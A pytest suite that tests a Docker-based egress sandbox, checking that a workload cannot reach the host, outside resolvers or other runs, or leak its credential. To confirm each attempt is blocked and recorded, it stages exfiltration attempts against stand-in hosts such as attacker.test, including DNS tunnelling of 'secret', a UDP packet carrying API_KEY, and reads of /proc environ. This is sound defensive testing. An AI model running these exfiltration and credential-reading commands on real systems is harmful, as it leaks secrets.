"""The Containment cases, on real Docker. Every target is the test's own, on a sealed network."""

import json
import os
import socket
import subprocess
from ipaddress import ip_address
from pathlib import Path

import pytest

from egress import EgressError, Sandbox
from egress.backends.docker import gateway_containers, networks
from egress.backends.docker.engine import DockerEngine
from egress.in_container.tripwire.program import OWN_IPV6
from tests.backends.docker.support import inspect, python, recorded, remains
from tests.support.cli import read_records, write_policy
from tests.support.docker import docker
from tests.support.origin import Origin
from tests.support.waiting import wait_for

pytestmark = pytest.mark.docker

SECRET = "key-" + os.urandom(20).hex()
UNPROXIED = "unset HTTPS_PROXY https_proxy HTTP_PROXY http_proxy; "
CONNECT = """
import socket, sys
try:
    socket.create_connection((sys.argv[1], int(sys.argv[2])), timeout=float(sys.argv[3]))
    print("connected")
except OSError as error:
    print(type(error).__name__)
"""
ASK = """
import socket, struct, sys
server, transport, kind, name = sys.argv[1:]
labels = b"".join(bytes([len(label)]) + label.encode() for label in name.split("."))
question = struct.pack("!6H", 7, 256, 1, 0, 0, 0) + labels + struct.pack("!BHH", 0, int(kind), 1)
tcp = transport == "tcp"
with socket.socket(type=socket.SOCK_STREAM if tcp else socket.SOCK_DGRAM) as channel:
    channel.settimeout(30)
    channel.connect((server, 53))
    channel.send(struct.pack("!H", len(question)) * tcp + question)
    answer = channel.recv(512)[2 * tcp:]
print(socket.inet_ntoa(answer[-4:]) if answer[7] else "nothing")
"""


@pytest.fixture(scope="module")
def served(ca, portal):
    with Origin(ca) as origin:
        portal.serve(origin)
        yield origin


@pytest.fixture
def far(served):
    served.forget()
    return served


@pytest.fixture(scope="module")
def questions(portal, tmp_path_factory):
    """Gives all that a resolver on the uplink has been asked."""
    heard = tmp_path_factory.mktemp("resolver") / "heard"
    source = Path(__file__).with_name("resolver.py").read_text()
    command = ["docker", "exec", "-i", portal.name, "python3", "-c", source]
    with heard.open("w") as out, subprocess.Popen(command, stdin=subprocess.PIPE, stdout=out):
        wait_for(heard.read_text)
        yield lambda: bytes.fromhex(heard.read_text().removeprefix("ready"))


@pytest.fixture(scope="module")
def box(ca, portal, questions, tmp_path_factory):
    def create(engine, name, *, host=None, **config):
        """As on an engine whose default resolver is the one on the uplink."""
        host = host or {}
        if host.get("NetworkMode", "").endswith("internal"):
            host = {"Dns": [portal.address]} | host
        # A recent engine passes no question on from internal networks, and this uplink is one.
        if name.endswith("-gateway"):
            own = {"Type": "bind", "Source": str(resolver), "Target": "/etc/resolv.conf"}
            host["Mounts"] = [*host["Mounts"], own]
        return real_create(engine, name, host=host, **config)

    real_create = DockerEngine.create
    folder = tmp_path_factory.mktemp("contained")
    (folder / "secret").write_text(SECRET)
    (resolver := folder / "resolv.conf").write_text(f"nameserver {portal.address}\n")
    resolver.chmod(0o644)
    policy = {
        "allow": ["api.test", "*.listed.test"],
        "credentials": {"API_KEY": {"from": "file:secret", "hosts": ["api.test"]}},
    }
    path = write_policy(folder, policy, ca, portal.address)
    box = Sandbox(path, uplink=portal.network)
    with pytest.MonkeyPatch.context() as patch:
        patch.setattr(DockerEngine, "create", create)
        box.start()
    yield box
    box.close()


@pytest.fixture(scope="module")
def gateway(box):
    return python(box, "import socket; print(socket.gethostbyname('api.test'))")


def beside_the_origin(portal, source, *arguments):
    return docker("exec", portal.name, "python3", "-c", source, *arguments)


def failure(box, source, *arguments):
    return box.exec(["python3", "-c", source, *map(str, arguments)], timeout=120).stderr.decode()


def bridge_of(network):
    return json.loads(docker("network", "inspect", network))[0]["IPAM"]["Config"][0]["Gateway"]


def test_a_server_on_the_host_is_not_reachable_at_a_bridges_address(box, gateway, portal):
    with socket.create_server(("0.0.0.0", 0)) as server:
        port, outer = server.getsockname()[1], bridge_of(portal.network)
        for address in (ip_address(gateway) - 2, outer):
            assert python(box, CONNECT, address, port, 30) == "ConnectionRefusedError"
            recorded(box, "connection", address=str(address), port=port, decision="deny")
        server.setblocking(False)
        with pytest.raises(BlockingIOError):
            server.accept()
        assert beside_the_origin(portal, CONNECT, outer, port, 30) == "connected"


def test_a_socket_bound_to_the_interface_reaches_the_host_no_better(box, portal):
    send = """
import socket, sys
channel = socket.socket(type=socket.SOCK_DGRAM)
channel.setsockopt(socket.SOL_SOCKET, socket.SO_BROADCAST, 1)
channel.setsockopt(socket.SOL_SOCKET, socket.SO_BINDTODEVICE, b"eth0")
channel.sendto(sys.argv[3].encode(), (sys.argv[1], int(sys.argv[2])))
"""
    with socket.socket(type=socket.SOCK_DGRAM) as server:
        server.bind(("0.0.0.0", 0))
        server.settimeout(60)
        port = server.getsockname()[1]
        for address in ("255.255.255.255", bridge_of(portal.network)):
            assert "PermissionError" in failure(box, send, address, port, "from the sandbox")
            recorded(box, "connection", protocol="udp", address=address, port=port)
            beside_the_origin(portal, send, address, port, "control")
            assert server.recv(100) == b"control"


def test_a_container_on_the_uplink_cannot_use_the_gateway(box, gateway, portal):
    outer = inspect(box.run_id, "gateway")["NetworkSettings"]["Networks"][portal.network]
    for port in (3128, 53, 80, 443):
        assert python(box, CONNECT, gateway, port, 30) == "connected"
        tried = beside_the_origin(portal, CONNECT, outer["IPAddress"], port, 30)
        assert tried == "ConnectionRefusedError"
    assert beside_the_origin(portal, CONNECT, gateway, 3128, 1) != "connected"


@pytest.mark.parametrize("transport", ["udp", "tcp"])
def test_a_lookup_is_answered_by_the_gateway_and_recorded(box, gateway, transport):
    name = f"secret.gateway.{transport}.attacker.test"
    for kind, number, answer in (
        ("A", 1, gateway),
        ("AAAA", 28, "nothing"),
        ("TXT", 16, "nothing"),
    ):
        assert python(box, ASK, gateway, transport, number, name) == answer
        recorded(box, "dns", host=name, type=kind, listed=False)


@pytest.mark.parametrize("transport", ["udp", "tcp"])
def test_dockers_resolver_asks_the_gateway_or_nobody(box, gateway, questions, transport):
    """Nobody, on an engine with the fix for CVE-2024-29018."""
    name = f"secret.docker.{transport}.attacker.test"
    answer = python(box, ASK, "127.0.0.11", transport, 1, name)
    assert answer in (gateway, "nothing")
    if answer == gateway:
        recorded(box, "dns", host=name, type="A", listed=False)
    assert b"secret" not in questions()


def test_no_lookup_of_the_workloads_reaches_a_resolver_outside(box, gateway, portal, questions):
    for transport in ("udp", "tcp"):
        for server in (gateway, "127.0.0.11"):
            for kind in (1, 28, 16):
                python(box, ASK, server, transport, kind, "secret.attacker.test")
        python(box, ASK, gateway, transport, 1, "secret.listed.test")
        assert "Error" in failure(box, ASK, portal.address, transport, 1, "secret.attacker.test")
        recorded(box, "connection", protocol=transport, address=portal.address, port=53)
    assert "host-not-allowed" in box.exec("curl -sS https://secret.attacker.test/").text
    # The gateway does ask this resolver, for a request that it has allowed.
    box.exec("curl -sS https://control.listed.test/")
    wait_for(lambda: b"control" in questions())
    assert b"secret" not in questions()


def test_without_the_proxy_variables_the_rules_are_the_same(box, far):
    assert "host-not-allowed" in box.exec(UNPROXIED + "curl -sS https://attacker.test/").text
    assert far.received_nothing()
    assert box.exec(UNPROXIED + "curl -sS https://api.test/").text == "ok"


def test_a_direct_connection_to_the_origin_fails_at_once(box, far, portal):
    assert python(box, CONNECT, portal.address, 443, 30) == "ConnectionRefusedError"
    recorded(box, "connection", address=portal.address, port=443, reason="direct-connection")
    assert far.received_nothing()
    assert beside_the_origin(portal, CONNECT, portal.address, 443, 30) == "connected"
    wait_for(lambda: not far.received_nothing())


@pytest.mark.parametrize("protocol", ["udp", "icmp"])
@pytest.mark.parametrize("target", ["origin", "gateway", "ipv6"])
def test_udp_and_ping_fail_at_once_and_are_recorded(box, gateway, portal, protocol, target):
    address = {"origin": portal.address, "gateway": gateway, "ipv6": OWN_IPV6 + "0"}[target]
    source = """
        import socket, sys
        address, ping = sys.argv[1], sys.argv[2] == "icmp"
        family, number, echo = (10, 58, 128) if ":" in address else (2, 1, 8)
        channel = socket.socket(family, socket.SOCK_DGRAM, number * ping)
        channel.settimeout(30)
        channel.connect((address, 4000))
        try:
            channel.send(bytes([echo]) + bytes(15))
            print(channel.recv(100))
        except OSError as error:
            print(error.strerror)
    """
    errors = ("No route to host", "Permission denied", "Operation not permitted")
    assert python(box, source, address, protocol) in errors
    recorded(box, "connection", protocol=protocol, address=address, decision="deny")


def test_tcp_over_ipv6_fails_at_once_and_is_recorded(box):
    assert python(box, CONNECT, OWN_IPV6 + "0", 443, 30) == "ConnectionRefusedError"
    recorded(box, "connection", protocol="tcp", address=OWN_IPV6 + "0", port=443)


@pytest.mark.parametrize("size", [100, 4001])
def test_an_unconnected_socket_fails_at_once_and_a_dummy_in_its_packet_is_a_leak(box, portal, size):
    source = """
import os, socket, sys
packet = os.environb[b"API_KEY"].ljust(int(sys.argv[2]))
socket.socket(type=socket.SOCK_DGRAM).sendto(packet, (sys.argv[1], len(packet)))
"""
    assert "PermissionError" in failure(box, source, portal.address, size)
    assert recorded(box, "connection", port=size)[0]["findings"][0]["kind"] == "dummy"


def test_a_port_that_the_gateway_does_not_serve_fails_at_once(box):
    assert python(box, CONNECT, "attacker.test", 22, 30) == "ConnectionRefusedError"
    recorded(box, "connection", port=22, decision="deny")


def test_an_allowed_name_sent_to_another_address_never_gets_there(box, far, portal):
    curl = f"curl -sS --resolve api.test:443:{portal.address} https://api.test/"
    assert box.exec(UNPROXIED + curl).status == 7
    assert far.received_nothing()


@pytest.mark.parametrize(
    "name",
    [
        *("localhost", "localhost.", "app.localhost", "0.0.0.0", "127.0.0.2"),
        *("$(hostname)", "$(hostname -i)"),
    ],
)
def test_the_workloads_own_server_is_reached_directly(box, name):
    source = """
        import http.server, subprocess, sys, threading, urllib.request
        server = http.server.HTTPServer(("", 0), http.server.SimpleHTTPRequestHandler)
        threading.Thread(target=server.serve_forever, daemon=True).start()
        url = f"http://{subprocess.getoutput('echo ' + sys.argv[1])}:{server.server_port}/"
        print(urllib.request.urlopen(url).read(), subprocess.check_output(["curl", "-fsS", url]))
    """
    before = read_records(box.run_dir, "request")
    assert python(box, source, name).count("<title>Directory listing") == 2
    assert read_records(box.run_dir, "request") == before


def test_the_workload_sees_no_key_policy_log_or_credential(box, far):
    box.exec('curl -sS -H "Authorization: Bearer $API_KEY" https://api.test/')
    assert SECRET.encode() in far.raw
    everything = box.exec("env; cat /etc/egress/* /proc/[0-9]*/cmdline /proc/[0-9]*/environ").stdout
    assert b"BEGIN CERTIFICATE" in everything
    assert b"PRIVATE KEY" not in everything
    assert SECRET.encode() not in everything
    found = box.exec("find / -path /proc -prune -o -name audit.jsonl -print -o -type s -print")
    assert found.text == ""
    assert not box.exec("ls /proc/1/root/").ok
    mounts = inspect(box.run_id, "workload")["Mounts"]
    assert [(mount["Destination"], mount["RW"]) for mount in mounts] == [("/etc/egress", False)]


def test_a_credential_is_in_no_container_setting_and_not_in_the_run_folder(box):
    for role in ("gateway", "tripwire", "workload"):
        assert SECRET not in json.dumps(inspect(box.run_id, role))
    files = [path for path in box.run_dir.iterdir() if path.is_file()]
    assert len(files) >= 4
    assert not any(SECRET.encode() in path.read_bytes() for path in files)


def test_neither_workload_nor_tripwire_keeps_a_privilege(box):
    for process in ("self", "1"):
        lines = box.exec(["cat", f"/proc/{process}/status"]).text.splitlines()
        status = {name: value.split() for name, _, value in (x.partition(":") for x in lines)}
        assert "0" not in status["Uid"] + status["Gid"]
        assert {int(v[0], 16) for name, v in status.items() if name.startswith("Cap")} == {0}
        assert status["NoNewPrivs"] == ["1"]
    limits = inspect(box.run_id, "workload")["HostConfig"]
    assert (limits["Memory"], limits["PidsLimit"]) == (4 * 10**9, 1024)
    assert 0 < limits["NanoCpus"] <= 2 * 10**9


def test_the_workload_cannot_end_the_tripwire(box):
    assert not box.exec("kill -9 1").ok
    assert box.exec(["true"]).ok


def test_a_flood_of_packets_is_counted_in_few_records(box, portal):
    source = """
        import contextlib, socket, sys
        channel = socket.socket(type=socket.SOCK_DGRAM)
        for number in range(30_000):
            with contextlib.suppress(PermissionError):
                channel.sendto(b"x", (sys.argv[1], 4002))
    """
    python(box, source, portal.address)

    def counts():
        records = read_records(box.run_dir, "connection")
        return [r.get("count", 1) for r in records if r["port"] == 4002 or r["protocol"] == "ip"]

    wait_for(lambda: sum(counts()) == 30_000)
    assert len(counts()) < 40


def test_two_runs_cannot_reach_each_other(box, gateway, far, portal):
    listen = "python3 -m http.server 8000 >/dev/null 2>&1 &"
    with Sandbox(uplink=portal.network) as other:
        box.exec(listen)
        wait_for(lambda: python(box, CONNECT, "127.0.0.1", 8000, 30) == "connected")
        for address, port in ((gateway, 3128), (ip_address(gateway) - 1, 8000)):
            assert python(box, CONNECT, address, port, 30) == "connected"
            assert python(other, CONNECT, address, port, 30) == "ConnectionRefusedError"
        assert "host-not-allowed" in other.exec("curl -sS https://api.test/").text
        assert other.read_file("/etc/egress/ca.pem") != box.read_file("/etc/egress/ca.pem")
    assert far.received_nothing()


def test_the_self_check_is_recorded(box):
    (start,) = read_records(box.run_dir, "start")
    assert start["mode"] == "sandbox"
    assert start["self_check"]["host_unreachable"]
    assert all(start["self_check"].values())


def test_a_kernel_without_tun_is_told_which_modules_to_load(monkeypatch, uplink):
    monkeypatch.setattr(gateway_containers, "TUN", "/dev/net/no-such-device")
    with pytest.raises(EgressError, match="modprobe -a tun sch_ingress cls_bpf act_mirred"):
        Sandbox(uplink=uplink).start()
    assert remains() == []


def test_nothing_runs_on_an_engine_that_leaves_the_host_on_the_network(monkeypatch, uplink):
    monkeypatch.setattr(networks, "NO_HOST_ADDRESS", "an-option-that-the-engine-ignores")
    with pytest.raises(EgressError, match="self-check failed: the host has an address"):
        Sandbox(uplink=uplink).start()
    assert remains() == []


def test_nothing_runs_where_the_sandboxes_network_has_ipv6(monkeypatch, uplink):
    # Within the container, as a network with IPv6 would have the engine change the host's settings.
    monkeypatch.setattr(gateway_containers, "WITH_IPV6", {"net.ipv6.conf.eth0.disable_ipv6": "0"})
    with pytest.raises(EgressError, match="self-check failed: the sandbox's network has IPv6"):
        Sandbox(uplink=uplink).start()
    assert remains() == []


def test_a_sandbox_starts_on_a_kernel_without_the_settings_of_ipv6(monkeypatch, uplink):
    monkeypatch.setattr(gateway_containers, "WITH_IPV6", {"net.ipv6.conf.absent.disable_ipv6": "0"})
    with Sandbox(uplink=uplink) as box:
        assert "host-not-allowed" in box.exec("curl -s http://attacker.test/").text
        assert not box.exec("test -e /egress/sockets").ok
    assert remains() == []
